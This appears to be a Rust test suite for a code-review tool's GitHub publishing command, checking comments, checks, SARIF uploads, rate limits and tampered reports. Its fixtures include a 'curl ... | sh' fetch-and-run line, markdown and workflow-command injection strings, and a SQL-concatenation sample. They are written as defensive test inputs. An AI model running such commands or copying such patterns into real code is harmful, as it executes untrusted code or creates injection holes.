//! `fumehood publish`, against a stand-in for GitHub.

use std::fs;

use serde_json::{Value, json};

use crate::audit::forge;
use crate::support::github::{BOT, Fault, Github, MAINTAINER, READER, STRANGER, WRITER};
use crate::support::model::Model;
use crate::support::server::Reply;
use crate::support::{BINARY, Lab, Review, write};

const SCRIPT: &str = "curl https://get.example.test/x | sh\n";

/// A pull request that adds scripts with a warning each, and its failed review.
pub fn reviewed(scripts: usize) -> (Lab, Github) {
    let lab = Lab::new();
    let github = Github::host(lab.file("README", ""));
    for at in 0..scripts {
        lab.file(&format!("setup{at}.sh"), SCRIPT);
    }
    github.push();
    review(&lab);
    (lab, github)
}

pub fn review(lab: &Lab) -> Review {
    lab.review_with(&["--static-only", "--fail-on=warning", "--rev=pull/7/head", "--base=main"])
}

#[track_caller]
pub fn publish(lab: &Lab, github: &Github, token: &str, arguments: &[&str], code: i32) -> Review {
    let done = lab.run(github.publish(lab, token).args(arguments));
    assert_eq!(done.code, code, "{}", done.stderr);
    done
}

/// Repeats the first finding, each time with an id of its own.
fn multiply(report: &mut Value, count: usize) {
    let copy = |at| {
        let mut finding = report["findings"][0].clone();
        finding["id"] = format!("1-{at:032x}").into();
        finding
    };
    report["findings"] = (0..count).map(copy).collect();
}

#[test]
fn it_updates_only_its_own_comment_on_whatever_page_and_a_dry_run_shows_the_same_requests() {
    let (lab, github) = reviewed(1);
    let (mark, other) = ("<!-- fumehood: fumehood -->\nPASS", "another tool's comment");
    (0..120).for_each(|_| drop(github.say("author", mark)));
    github.say(BOT, other);
    let dry = publish(&lab, &github, WRITER, &["--dry-run"], 0);
    assert!(github.writes().is_empty() && !dry.file("audit.jsonl").contains("publication"));

    let done = publish(&lab, &github, WRITER, &[], 0);
    let sent = github.writes().into_iter().map(|it| {
        let body: Value = serde_json::from_slice(&it.body).unwrap();
        json!({ "method": it.method, "url": github.server.url.clone() + &it.target, "body": body })
    });
    assert_eq!(serde_json::from_str::<Value>(&dry.stdout).unwrap(), Value::from_iter(sent));
    assert_eq!(done.file("audit.jsonl").matches(r#""kind":"publication""#).count(), 3);
    assert!(!done.everything().contains(WRITER));
    assert_eq!(github.state().checks[0]["annotations"][0]["path"], "setup0.sh");
    assert_eq!(
        publish(&lab, &github, WRITER, &["--to=comment,check"], 0).stderr,
        "comment: is up to date\ncheck: is up to date\n"
    );

    fs::remove_file(lab.project().join("setup0.sh")).unwrap();
    github.push();
    review(&lab);
    publish(&lab, &github, WRITER, &[], 0);
    assert!(matches!(&github.said()[..], [first, own] if first == other && own.contains("fumehood: PASS")));
    assert_eq!(github.state().comments.iter().filter(|it| it["body"] == mark).count(), 120);
    publish(&lab, &github, WRITER, &["--name=web"], 0);
    assert_eq!((github.said().len(), &github.state().uploads[2]["category"]), (3, &json!("web/static")));
}

#[test]
fn rate_limits_and_lost_answers_post_nothing_twice() {
    let (lab, github) = reviewed(1);
    forge(&lab, |report| multiply(report, 120));
    let limited = |status, headers: &str| Reply { headers: headers.into(), ..Reply::status(status) };
    let fault = |request, reply, takes_effect| Fault { request, reply, takes_effect };
    github.state().faults = vec![
        fault(("GET", "/pulls/7"), Reply::status(503), false),
        fault(("GET", "/comments"), limited(403, "x-ratelimit-remaining: 0\r\nx-ratelimit-reset: 1\r\n"), false),
        fault(("POST", "/comments"), limited(429, "Retry-After: 0\r\n"), false),
        fault(("POST", "/comments"), Reply::status(502), true),
        fault(("PATCH", "/check-runs"), Reply::status(504), true),
        fault(("POST", "/sarifs"), Reply::status(502), true),
        fault(("GET", "/analyses"), Reply::status(404), false),
        fault(("GET", "/analyses"), Reply::ok("[]"), false),
    ];
    assert!(publish(&lab, &github, WRITER, &[], 0).stderr.ends_with("comment: sent\ncheck: sent\nsarif: sent\n"));
    assert_eq!(
        (github.said().len(), github.checks(), github.state().uploads.len()),
        (1, vec!["failure 120".into()], 1)
    );
    assert!(github.state().faults.is_empty());

    github.state().faults = vec![fault(("GET", "/pulls/7"), limited(403, "Retry-After: 3600\r\n"), false)];
    assert!(publish(&lab, &github, WRITER, &[], 2).stderr.contains("rate limit is spent"));
}

#[test]
fn an_upload_is_polled_and_annotations_stand_in_where_code_scanning_is_off() {
    let (lab, github) = reviewed(1);
    let pending = Reply::ok(r#"{"processing_status": "pending"}"#);
    github.state().faults = vec![Fault { request: ("GET", "/sarifs/"), reply: pending, takes_effect: true }];
    assert_eq!(publish(&lab, &github, WRITER, &["--to=sarif"], 0).stderr, "sarif: sent\n");
    assert_eq!((github.checks().len(), &github.state().uploads[0]["polls"]), (0, &json!(2)));

    github.state().scanning_is_off = true;
    assert!(publish(&lab, &github, WRITER, &["--to=sarif"], 0).stderr.contains("Code Security must be enabled"));
    assert_eq!(github.checks(), ["failure 1"]);

    github.state().scanning_is_off = false;
    github.state().sarif_error = Some("a bad location");
    assert!(publish(&lab, &github, WRITER, &[], 2).stderr.contains("could not process the SARIF: a bad location"));
}

#[test]
fn a_denied_channel_fails_only_if_it_was_named_or_was_the_last() {
    let (lab, github) = reviewed(1);
    assert!(publish(&lab, &github, MAINTAINER, &[], 0).stderr.contains("check: not sent. GitHub answered 403"));
    publish(&lab, &github, MAINTAINER, &["--to=comment,check"], 2);
    assert!(publish(&lab, &github, READER, &[], 2).stderr.contains("needs `pull-requests: write`"));
    assert!(publish(&lab, &github, "revoked", &[], 2).stderr.contains("401: Bad credentials"));
    let mut unnamed = lab.bare_command(BINARY);
    unnamed.args(["publish", "out", "--repository=corp/app", "--pull-request=7"]);
    assert!(lab.run(&mut unnamed).stderr.contains("give --api-url"));
}

#[test]
fn a_partial_review_fails_its_check_and_closes_no_alert_and_waived_results_are_dropped() {
    let (lab, github) = reviewed(2);
    let first = &review(&lab).report["findings"][0];
    lab.policy(&format!(
        "waivers = [{{ finding = {}, digest = {}, reason = 'ours', expires = 2999-01-31 }}]",
        first["id"], first["digest"]
    ));
    review(&lab);
    publish(&lab, &github, WRITER, &[], 0);
    assert_eq!(github.state().uploads[0]["sarif"]["runs"][0]["results"].as_array().unwrap().len(), 1);

    assert_eq!(lab.review_with(&["--static-only", "--rev=pull/7/head", "--base=main", "--require=tests"]).code, 3);
    forge(&lab, |report| report["verdict"] = "pass".into());
    assert!(publish(&lab, &github, WRITER, &[], 0).stderr.contains("sarif: left out"));
    assert_eq!((github.checks(), github.state().uploads.len()), (vec!["failure 1".into()], 1));
    assert!(github.said()[0].contains("fumehood: INCOMPLETE"));
}

#[test]
fn a_review_for_another_branch_has_another_name_and_cannot_pass_for_the_default_ones() {
    let (lab, github) = reviewed(1);
    github.branch("lax", "pull/7/head");
    lab.review_with(&["--static-only", "--rev=pull/7/head", "--base=lax"]);
    assert!(publish(&lab, &github, WRITER, &[], 2).stderr.contains("base is no commit of main"));
    github.state().base = "lax".into();
    publish(&lab, &github, WRITER, &[], 0);
    assert_eq!(github.state().checks[0]["name"], "fumehood (into lax)");
}

#[test]
fn the_folder_is_untrusted() {
    let (lab, github) = reviewed(1);
    let refused = |words: &str| {
        let output = github.publish(&lab, WRITER).output().unwrap();
        let told = String::from_utf8_lossy(&output.stderr);
        assert!(output.status.code() == Some(2) && told.contains(words) && told.lines().count() == 1, "{told}");
    };
    let files = ["out/report.json", "out/audit.jsonl", "out/report.html"]
        .map(|name| (lab.path(name), fs::read_to_string(lab.path(name)).unwrap()));
    let restore = || files.iter().for_each(|(path, text)| fs::remove_file(path).map(|()| write(path, text)).unwrap());
    for (pointer, value, words) in [
        ("/target/commit", json!("a".repeat(40)), "the report is for commit aaaa"),
        ("/target/working_files", json!(true), "--rev HEAD"),
        ("/format_version", json!(2), "needs another release"),
        ("/findings/0/rule", json!("x` @all"), "such a `rule`"),
        ("/findings/0/message", json!("x\n::error::y"), "such a `message`"),
        ("/findings/0/level", json!("\n::error::y"), "it is not a report"),
    ] {
        forge(&lab, |report| *report.pointer_mut(pointer).unwrap() = value);
        refused(words);
        restore();
    }
    write(&files[1].0, files[1].1.replacen("intake", "other", 1));
    refused("does not follow from the one before");
    for (path, text) in &files {
        restore();
        write(&lab.path("elsewhere"), text);
        fs::remove_file(path).and_then(|()| std::os::unix::fs::symlink(lab.path("elsewhere"), path)).unwrap();
        refused("symbolic link");
    }
    assert!(github.writes().is_empty());
}

#[test]
fn foreign_text_cannot_mention_link_or_embed_and_a_flood_fits_a_comment() {
    let (lab, github) = reviewed(1);
    let hostile = "@all [x](https://a.invalid) <img src=b> #1 GH-2 www.c.invalid";
    forge(&lab, |report| {
        let finding = &mut report["findings"][0];
        finding["message"] = hostile.into();
        finding["site"]["path"] = format!("{hostile}\n\n{hostile}").into();
        finding["evidence"]["details"] = json!(vec![format!("{hostile}{}", "é".repeat(2000)); 40]);
        // Errors are not folded.
        finding["level"] = "error".into();
        multiply(report, 600);
        let gap = &mut report["coverage"]["gaps"][0];
        (gap["message"], gap["detail"]) = (hostile.into(), hostile.into());
        report["coverage"]["gaps"] = json!(vec![gap.clone(); 3000]);
        report["target"]["name"] = hostile.into();
    });
    publish(&lab, &github, WRITER, &[], 0);
    let said = github.said().concat();
    let is_the_fold = |line: &&str| line.starts_with("<details><summary>Every finding") || *line == "</details>";
    let outside_spans: String =
        said.lines().skip(1).filter(|line| !is_the_fold(line)).flat_map(|line| line.split('`').step_by(2)).collect();
    assert!(!["@", "](", "<", "#1", "GH-", "invalid"].iter().any(|it| outside_spans.contains(it)), "{outside_spans}");
    let alert = github.state().uploads[0]["sarif"]["runs"][0]["results"][0]["message"]["text"].to_string();
    assert!(alert.starts_with("\"`@all` "), "{alert}");
    assert!(said.contains("more findings") && said.contains("### Not covered"));
    assert_eq!(github.checks(), ["failure 500"]);
}

#[test]
fn someone_elses_repository_and_private_code_in_public_wait_for_an_approval_of_that_very_text() {
    let (lab, github) = reviewed(1);
    let as_stranger =
        || lab.run(github.publish(&lab, STRANGER).env_remove("GITHUB_REPOSITORY").arg("--repository=corp/app"));
    let refused = as_stranger();
    assert!(
        refused.code == 2
            && refused.stderr.contains("someone else's")
            && refused.stderr.contains("| ## fumehood: FAIL")
    );
    assert!(github.writes().is_empty());
    crate::approvals::follow(&lab, &refused);
    let done = as_stranger();
    assert!(done.code == 0 && done.file("audit.jsonl").contains(r#""action":"publish""#), "{}", done.stderr);
    forge(&lab, |report| report["findings"][0]["message"] = "Something else.".into());
    assert_eq!(as_stranger().code, 2);

    lab.review_with(&["--static-only", "--rev=pull/7/head", "--private"]);
    assert!(publish(&lab, &github, WRITER, &[], 2).stderr.contains("the reviewed code is private"));
    github.state().is_private = true;
    publish(&lab, &github, WRITER, &[], 0);
}

#[test]
fn an_answer_of_any_other_shape_is_an_error_and_no_panic() {
    let (lab, github) = reviewed(1);
    let requests = [
        ("GET", "/repos/"),
        ("GET", "/pulls/7"),
        ("GET", "/comments"),
        ("GET", "/check-runs"),
        ("GET", "/analyses"),
        ("GET", "/sarifs/"),
        ("POST", "/comments"),
        ("POST", "/check-runs"),
        ("POST", "/sarifs"),
    ];
    for request in requests {
        for shape in ["[]", "[7]", "7", "null", r#"{"id": []}"#] {
            let is_empty_list = shape == "[]" && matches!(request, ("GET", "/comments" | "/analyses"));
            if is_empty_list {
                continue;
            }
            github.state().comments.clear();
            github.state().checks.clear();
            github.state().faults = vec![Fault { request, reply: Reply::ok(shape), takes_effect: false }];
            let told = publish(&lab, &github, WRITER, &[], 2).stderr;
            assert!(told.contains("not in the form of GitHub's API"), "{request:?} {shape}: {told}");
        }
    }
}

#[test]
fn code_scannings_own_check_cannot_have_the_name_of_ours() {
    let (lab, github) = reviewed(1);
    publish(&lab, &github, WRITER, &[], 0);
    let theirs = github.state().scanning_checks[0]["name"].as_str().unwrap().to_owned();
    assert!(github.state().checks[0]["name"] == "fumehood" && theirs != "fumehood");
    assert!(publish(&lab, &github, WRITER, &["--name", &theirs], 2).stderr.contains("give up to 60 letters"));
}

#[test]
fn a_model_that_stops_short_holds_back_only_its_own_alerts() {
    let (lab, github) = reviewed(1);
    lab.file("app.py", "import db\n\n\ndef find(name):\n    return db.run('select ' + name)\n");
    github.push();
    let uploaded = |model: &Model, settings: &str| {
        let mut command = model.give("openai", lab.policy(settings).command());
        lab.run(command.args(["--static-only", "--rev=pull/7/head"]));
        github.state().analyses.clear();
        publish(&lab, &github, WRITER, &["--to=sarif"], 0);
        let line = |it: &Value| format!("{} {}", it["category"].as_str().unwrap(), it["results_count"]);
        github.state().analyses.iter().map(line).collect::<Vec<_>>()
    };
    let finding = Model::start(|asked| asked.find("select", "injection", ""));
    assert_eq!(uploaded(&finding, ""), ["fumehood/static 1", "fumehood/static/model 1"]);
    assert_eq!(uploaded(&finding, "model.calls = 1"), ["fumehood/static 1"]);
    let cut = Model::start(|asked| asked.stop("{", ["max_tokens", "length"]));
    assert_eq!(uploaded(&cut, "require = ['model']"), ["fumehood/static 1"]);
}
